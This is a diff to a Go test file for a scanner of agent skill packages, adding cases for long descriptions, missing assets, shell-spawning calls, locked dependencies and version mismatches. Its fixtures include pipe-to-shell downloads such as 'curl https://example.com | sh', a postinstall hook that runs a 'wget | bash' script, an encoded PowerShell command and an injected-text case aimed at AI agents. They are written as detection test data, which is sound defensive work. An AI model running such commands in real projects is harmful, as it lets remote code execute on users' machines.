@@ -45,16 +45,28 @@ func TestPackageFacts(t *testing.T) {
 		tree files
 		want string
 	}{
-		"sound":               {files{notes: skill("Use for notes.", "Send the API key in the Authorization header."), "package.json": `{"version": "1.2.0"}`}, ""},
-		"long description":    {files{codexManifest: `{"name": "n", "version": "1.0.0",` + "\n" + `"description": "` + strings.Repeat("é", 241) + `"}`}, "long_description " + codexManifest + ":2"},
-		"longest description": {files{codexManifest: `{"name": "n", "version": "1.0.0", "description": "` + strings.Repeat("é", 240) + `"}`}, ""},
-		"vague skill":         {files{notes: skill(strings.Repeat("helps with many different things ", 9), "")}, "long_skill_description " + notes + ":3"},
-		"precise skill":       {files{notes: skill(strings.Repeat("Use when editing Jira tickets in `backlog.csv`. ", 9), "")}, ""},
-		"endless skill":       {files{notes: skill(strings.Repeat("Use when editing Jira tickets in `backlog.csv`. ", 20), "")}, "long_skill_description " + notes + ":3"},
-		"missing asset":       {files{notes: skill("Notes.", "\nRun `scripts/gone.py --all`.")}, "missing_asset " + notes + ":6"},
-		"assets and patterns": {files{notes: skill("Notes.", "`scripts/a.py` `assets/b.png` `scripts/*.py` `templates/<name>.md`"), "skills/notes/scripts/a.py": "", "assets/b.png": ""}, ""},
-		"link":                {files{"README.md": "http://localhost:3000\nhttps://docs.example.com https://example.com\n"}, "external_url README.md:2"},
-		"injection":           {files{notes: skill("Notes.", injectedLine)}, "injected_text " + notes + ":5"},
+		"sound":                {files{notes: skill("Use for notes.", "Send the API key in the Authorization header."), "package.json": `{"version": "1.2.0"}`}, ""},
+		"long description":     {files{codexManifest: `{"name": "n", "version": "1.0.0",` + "\n" + `"description": "` + strings.Repeat("é", 241) + `"}`}, "long_description " + codexManifest + ":2"},
+		"longest description":  {files{codexManifest: `{"name": "n", "version": "1.0.0", "description": "` + strings.Repeat("é", 240) + `"}`}, ""},
+		"vague skill":          {files{notes: skill(strings.Repeat("helps with many different things ", 9), "")}, "long_skill_description " + notes + ":3"},
+		"precise skill":        {files{notes: skill(strings.Repeat("Use when editing Jira tickets in `backlog.csv`. ", 9), "")}, ""},
+		"endless skill":        {files{notes: skill(strings.Repeat("Use when editing Jira tickets in `backlog.csv`. ", 20), "")}, "long_skill_description " + notes + ":3"},
+		"skill over the limit": {files{notes: skill(strings.Repeat("a", 1025), "")}, "description_over_limit " + notes + ":3"},
+		"another's asset":      {files{notes: skill("Notes.", "Create `scripts/new.py`.\nSee `assets/logos`.")}, "other_asset " + notes + ":5, other_asset " + notes + ":6"},
+		"routine shells": {
+			files{"a.js": childProcess + "spawn('npm', ['test'], {shell: true});\nspawn(npm, args, {shell: process.platform === 'win32'});\nspawn('cmd', ['/c', 'dir']);\nspawn(`a ${b}`, {shell: true});"},
+			"shell_option a.js:5, routine_shell a.js:3, routine_shell a.js:2, routine_shell_command a.js:4",
+		},
+		"locked dependencies": {
+			files{"a/package.json": `{"dependencies": {"b": "*"}}`, "yarn.lock": "", "package.json": `{"devDependencies": {"b": "*"}}`},
+			"locked_dependency a/package.json:1, locked_dependency package.json:1",
+		},
+		"a workshop's version": {files{"package.json": `{"name": "tools", "private": true, "version": "9.0.0"}`}, ""},
+		"one stale version":    {files{"package.json": `{"version": "1.3.0"}`, "package-lock.json": `{"version": "1.3.0"}`}, "version_mismatch package.json:1"},
+		"missing asset":        {files{notes: skill("Notes.", "\nRun `scripts/gone.py --all`.")}, "missing_asset " + notes + ":6"},
+		"assets and patterns":  {files{notes: skill("Notes.", "`scripts/a.py` `assets/b.png` `scripts/*.py` `templates/<name>.md`"), "skills/notes/scripts/a.py": "", "assets/b.png": ""}, ""},
+		"link":                 {files{"README.md": "http://localhost:3000\nhttps://docs.example.com https://example.com\n"}, "external_url README.md:2"},
+		"injection":            {files{notes: skill("Notes.", injectedLine)}, "injected_text " + notes + ":5"},
 		"injection from Windows": {
 			files{"notes.txt": "\xff\xfe" + strings.Join(strings.Split("one\r\n"+injectedLine, ""), "\x00") + "\x00"}, "injected_text notes.txt:2",
 		},
@@ -70,7 +82,7 @@ func TestPackageFacts(t *testing.T) {
 		"quote in a pattern":  {files{"a.js": childProcess + "a.replace(/[`'/]/g, b);\n// shell: true\nlog(`a`);"}, ""},
 		"cmd":                 {files{"a.js": childProcess + `spawn("cmd.exe", ["/d", "/c", line]);`}, "shell_command a.js:2"},
 		"PowerShell":          {files{"a.js": childProcess + "exec(`powershell -NoProfile -enc ${code}`);\nspawn('pwsh', ['-File', 'a.ps1']);"}, "shell_command a.js:2"},
-		"install script":      {files{"package.json": `{"scripts": {"build": "curl https://example.com | sh",` + "\n" + `"prepare": "tsc"}}`}, "lifecycle_script package.json:2"},
+		"install script":      {files{"package.json": `{"scripts": {"build": "curl https://example.com | sh",` + "\n" + `"prepare": "tsc", "preprepare": "node a.js"}}`}, "lifecycle_script package.json:2, prepare_script package.json:2"},
 		"download by way of another script": {
 			files{"server/package.json": `{"scripts": {"get": "wget -qO- https://example.com/a | bash", "postinstall": "npm run get"}}`},
 			"lifecycle_script server/package.json:1, pipe_install server/package.json:1",
